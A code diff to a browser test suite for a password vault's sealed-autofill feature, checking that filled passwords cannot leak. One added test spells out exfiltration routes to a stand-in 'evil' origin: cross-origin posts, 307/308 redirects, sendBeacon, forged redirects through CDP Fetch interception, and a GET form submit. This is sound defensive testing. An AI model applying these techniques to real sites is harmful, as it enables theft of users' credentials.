@@ -58,6 +58,16 @@ const post = (url, members, where = tab) =>
   }).then(() => 'sent', () => 'failed')`);
 const OWN_MEMBER = '{ password: password.value }';
 
+/** Has the client turn each answer of /session into a 307. */
+async function redirectAnswers(url) {
+  const responseHeaders = [{ name: 'location', value: url }];
+  tab.on('Fetch.requestPaused', ({ requestId }) =>
+    tab.send('Fetch.fulfillRequest', { requestId, responseCode: 307, responseHeaders, body: '' }),
+  );
+  const patterns = [{ urlPattern: '*/session', requestStage: 'Response' }];
+  await tab.send('Fetch.enable', { patterns });
+}
+
 const lastRefusal = () =>
   until(async () => (await tab.send('Vault.lastRefusal')).message, 'a refusal');
 
@@ -226,15 +236,40 @@ describe('the swap', () => {
   });
 });
 
+const ATTEMPTS = {
+  'from another origin': () => [`${site.originOf('evil')}/session`, OWN_MEMBER],
+  'from a comment': () => ['/session', '{ comment: password.value }'],
+  'from a longer value': () => ['/session', `{ password: 'x' + password.value }`],
+  'from a new password': () => ['/session', '{ new_password: password.value }'],
+};
+
+test('with no seal, the ways below do carry the password off', async () => {
+  const caught = `${site.originOf('evil')}/caught`;
+  await fill('{{vault:direct.password}}');
+  for (const attempt of Object.values(ATTEMPTS)) {
+    await post(...attempt());
+    assert.ok(Object.values(await site.takeForm())[0].endsWith(PASSWORD));
+  }
+  for (const status of [307, 308]) {
+    await post(`/${status}?to=${caught}`, OWN_MEMBER);
+    assert.equal((await site.takeForm('/caught')).password, PASSWORD);
+  }
+  await tab.evaluate(
+    `navigator.sendBeacon('/307?to=${caught}', new URLSearchParams(${OWN_MEMBER}))`,
+  );
+  assert.equal((await site.takeForm('/caught')).password, PASSWORD);
+  await redirectAnswers(caught);
+  await post('/session', OWN_MEMBER);
+  assert.equal((await site.takeForm('/caught')).password, PASSWORD);
+  await tab.evaluate(
+    `document.forms[0].action = '/query'; document.forms[0].method = 'get'; document.forms[0].submit()`,
+  );
+  assert.equal((await site.take('/query')).query.get('password'), PASSWORD);
+});
+
 describe('the password stays back', () => {
   afterEach(() => assertNoLeak(site.requests.map(({ url, body }) => url + body)));
 
-  const ATTEMPTS = {
-    'from another origin': () => [`${site.originOf('evil')}/session`, OWN_MEMBER],
-    'from a comment': () => ['/session', '{ comment: password.value }'],
-    'from a longer value': () => ['/session', `{ password: 'x' + password.value }`],
-    'from a new password': () => ['/session', '{ new_password: password.value }'],
-  };
   for (const [name, attempt] of Object.entries(ATTEMPTS)) {
     test(name, async () => {
       const standIn = await fill();
@@ -356,26 +391,26 @@ describe('the password stays back', () => {
 
   test('from a redirect that the client makes up', async () => {
     await fill();
-    const responseHeaders = [{ name: 'location', value: `${site.originOf('evil')}/caught` }];
-    tab.on('Fetch.requestPaused', ({ requestId }) =>
-      tab.send('Fetch.fulfillRequest', { requestId, responseCode: 307, responseHeaders, body: '' }),
-    );
-    const patterns = [{ urlPattern: '*/session', requestStage: 'Response' }];
-    await tab.send('Fetch.enable', { patterns });
+    await redirectAnswers(`${site.originOf('evil')}/caught`);
     await post('/session', OWN_MEMBER);
     assert.equal((await site.takeForm()).password, PASSWORD);
   });
 });
 
-test("a client's interception of the whole browser and a sealed fill exclude each other", async () => {
-  await fill();
-  await assert.rejects(client.send('Fetch.enable'), /rule sealed/);
-  await post('/session', OWN_MEMBER);
+test("a client's interception of the whole browser and a sealed fill exclude each other", async (t) => {
+  // On the shared proxy, a sign-in whose tab closed before its answer may still be watched.
+  const own = await home.serve();
+  t.after(() => own.stop());
+  const browser = await Cdp.connect(own.endpoint);
+  const page = await browser.newTab(site.origin);
+  await fill(PLACEHOLDER, page);
+  await assert.rejects(browser.send('Fetch.enable'), /rule sealed/);
+  await post('/session', OWN_MEMBER, page);
   const patterns = [{ urlPattern: '*/session' }];
-  await until(() => client.send('Fetch.enable', { patterns }).catch(() => false));
-  await assert.rejects(fill(), /rule sealed/);
-  await client.send('Fetch.disable');
-  assertNoLeak(await fill());
+  await until(() => browser.send('Fetch.enable', { patterns }).catch(() => false));
+  await assert.rejects(fill(PLACEHOLDER, page), /rule sealed/);
+  await browser.send('Fetch.disable');
+  assertNoLeak(await fill(PLACEHOLDER, page));
 });
 
 test('a site that hashes in the page gets no password, and all are told the way out', async () => {
